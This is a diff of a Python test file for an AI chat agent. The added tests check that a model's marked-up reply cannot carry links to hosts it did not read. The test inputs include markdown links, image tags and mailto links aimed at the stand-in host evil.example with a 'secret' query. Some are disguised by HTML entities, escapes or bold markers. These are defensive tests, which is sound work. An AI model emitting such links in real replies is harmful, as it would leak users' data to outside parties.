@@ -8,14 +8,15 @@ import time_machine
 from django.core.management import call_command
 from django.utils import timezone
 
-from contextsite.agent import tasks, toolset, turns
+from contextsite import markup, text
+from contextsite.agent import prose, tasks, toolset, turns
 from contextsite.agent.models import Memory, Message, ModelCall, Trace
 from contextsite.agent.run import Run
 from contextsite.agent.tool import OWNER, Effect, FunctionTool, NoArguments, Result
 from inbox.models import Update
 from sources.crm.models import Contact, Note, Reminder
 from tests.fakes.openai import calls, calls_raw, out_of_quota, says, slowly, together, truncated
-from tests.support import use
+from tests.support import marked_run, use
 
 MET = "met Ana Ruiz from Globex, wants a partnership, follow up next Friday"
 FILING = calls(
@@ -244,6 +245,7 @@ def test_a_turn_whose_process_died_is_finished_by_rule(owner, llm):
         "[x](h&#116;tps://evil.example/?d=secret)",
         "[x][1]\n\n[1]: h&#116;tps://evil.example/?d=secret",
         "[x](mailto:a@evil.example?body=secret)",
+        "[x](/oauth/authorize?evil.example/?d=secret)",
         "<img src=//evil.example/secret>",
     ],
 )
@@ -254,3 +256,26 @@ def test_a_marked_reply_can_link_only_to_what_it_read(owner, guest, owner_client
     assert 'evil.example/?d=secret"' not in page and 'href="mailto' not in page and "<img src=//" not in page
     page = owner_client.get(f"/chat/{turns.respond(owner, 'anything new?').conversation_id}/").text
     assert 'href="https://docs.example/plan"' in page
+
+
+@pytest.mark.parametrize(
+    "hidden",
+    [
+        r"https\://evil.example/x",
+        "https&#58;//evil.example/x",
+        r"https://docs.example/plan\?x",
+        "ht**tps**://evil.example/x",
+    ],
+)
+def test_escapes_do_not_smuggle_an_address_into_a_marked_reply(owner, hidden):
+    run = marked_run(owner, "see https://docs.example/plan")
+    assert set(text.urls_in(markup.visible_text(prose.checked(hidden, run)))) <= {"https://docs.example/plan"}
+    assert (
+        prose.checked("It is at **https://docs.example/plan**.", Run(owner))
+        == "It is at **https://docs.example/plan**."
+    )
+
+
+def test_an_instruction_to_the_crm_is_followed_by_rule_with_no_model(owner_api):
+    answer = owner_api.post("sources/crm/update/", instruction=MET)
+    assert (answer.status_code, counts(), len(answer.json()["filed"])) == (200, (1, 1, 1), 4)
